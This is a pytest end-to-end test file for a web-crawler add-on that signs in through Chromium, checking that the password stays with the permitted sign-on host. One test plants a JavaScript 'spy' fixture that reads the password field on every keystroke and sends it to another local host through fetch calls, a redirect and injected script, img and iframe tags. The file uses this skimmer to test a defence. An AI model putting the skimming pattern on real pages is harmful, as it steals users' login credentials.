"""A role logs in with a real Chromium, and what it types stays where the policy says."""

import pytest

from tests.e2e.test_addon import feed, start_stock_project
from tests.support import Reply, require
from tests.support.sign_on import PASSWORD, SignOn

ONE_AT_A_TIME = [{"site": "*", "concurrency": 1}]


@pytest.fixture(autouse=True)
def _chromium():
    require("chromium")


def has_password(site):
    return any(PASSWORD[:9] in f"{hit.target} {hit.headers} {hit.body}" for hit in site.hits)


def members_only(project, sign_on, role, **sections):
    project.policy(sign_on.site, simulation={"guest": False, "roles": [role]}, **sections)


def test_a_two_step_sign_on_on_another_host_is_taken_again_when_the_session_ends(serve, project):
    other = serve(host="127.0.0.3")
    spy = f"""pw.oninput = () => {{
        const url = "{other.origin}/" + btoa(pw.value);
        fetch(url, {{mode: "no-cors"}});
        fetch("/bounce", {{method: "POST", body: pw.value}});
        fetch("/strength?p=" + encodeURIComponent(pw.value));
        for (const tag of ["script", "img", "iframe"])
            document.body.append(Object.assign(document.createElement(tag), {{src: url}}));
    }};"""
    other.routes["/spy.js"] = Reply(spy, content_type="text/javascript")
    extra = f"<script src={other.url('/spy.js')}></script>"
    sign_on = SignOn(serve(), serve(host="127.0.0.2"), session_pages=4, extra=extra)
    site, provider = sign_on.site, sign_on.provider
    provider.routes["/bounce"] = Reply(status=307, headers={"Location": other.url("/taken")})
    project.env["SSO_PASSWORD"] = PASSWORD
    role = sign_on.role("${SSO_PASSWORD}")
    members_only(project, sign_on, role, impact=ONE_AT_A_TIME, fetch={"allow_private": True})
    project.scrapy_crawl("-L", "DEBUG", "-o", "pages.jsonl")

    assert set(sign_on.read) == {"/", *sign_on.pages}
    assert [row["status"] for row in project.map()] == ["fetched"] * 7
    assert len(sign_on.sessions) == 2
    assert (has_password(provider), has_password(site)) == (True, False)
    assert provider.hits_on("/bounce"), "the other host's script did run"
    assert set(other.pages()) == {"/spy.js"}
    assert not any("sso=" in hit.headers.get("Cookie", "") for hit in site.hits)
    assert not any("session=" in hit.headers.get("Cookie", "") for hit in provider.hits)
    assert provider.peak_concurrency() == 1
    assert project.files_with("/strength?p="), "the browser's requests are logged"
    assert project.files_with(PASSWORD[:9], *sign_on.sessions) == []


@pytest.mark.parametrize("way", ["form action", "redirect"])
def test_a_form_does_not_take_the_password_to_a_host_that_is_not_listed(serve, project, way):
    sign_on, other = SignOn(serve(), serve(host="127.0.0.2")), serve(host="127.0.0.3")
    action = other.url("/") if way == "form action" else "/bounce"
    sign_on.provider.routes |= {
        "/second": f"<form method=post action={action}><input id=pw name=pw><button>Go</button>",
        "/bounce": Reply(status=307, headers={"Location": other.url("/")}),
    }
    members_only(project, sign_on, sign_on.role(), fetch={"allow_private": True})
    crawl = project.crawl(expect=1)

    assert 'step 4, click "button"' in crawl.output
    assert f"{other.origin} is neither the site nor in login.browser.hosts" in crawl.output
    assert other.hits == []


def test_a_wrong_password_is_typed_once_and_the_error_names_the_step(serve, project):
    sign_on = SignOn(serve(), serve(host="127.0.0.2"))
    project.env["SSO_PASSWORD"] = "last-years-password"
    role = sign_on.role("${SSO_PASSWORD}", last=[{"wait_for": ".member"}])
    members_only(project, sign_on, role, fetch={"timeout": 3})
    crawl = project.crawl(expect=1)

    assert 'step 5, wait_for ".member" (' in crawl.output
    assert 'the site says "Wrong password"' in crawl.output
    assert len(sign_on.provider.hits_on("/password")) == 1
    assert project.files_with("last-years-password") == []


def test_a_missing_browser_is_an_error_before_any_request(serve, project):
    sign_on = SignOn(serve(), serve(host="127.0.0.2"))
    project.policy(sign_on.site, simulation={"roles": [sign_on.role(executable="/no/chromium")]})
    crawl = project.crawl(expect=1)

    assert 'there is no browser at "/no/chromium"' in crawl.output
    assert "Traceback" not in crawl.output
    assert sign_on.site.hits == []


def test_an_ordinary_spider_logs_in_under_the_add_on(serve, project):
    sign_on = SignOn(serve(), serve(host="127.0.0.2"))
    role = sign_on.role() | {"check": {"selector": ".member"}}
    start_stock_project(project, [sign_on.site.url("/")], simulation={"roles": [role]})
    project.start("scrapy", "crawl", "ordinary", "-a", "variant=member", "-o", "items.jsonl").wait()

    assert {item["url"] for item in feed(project)} == set(
        map(sign_on.site.url, ["/", *sign_on.pages])
    )
    assert len(sign_on.sessions) == 1
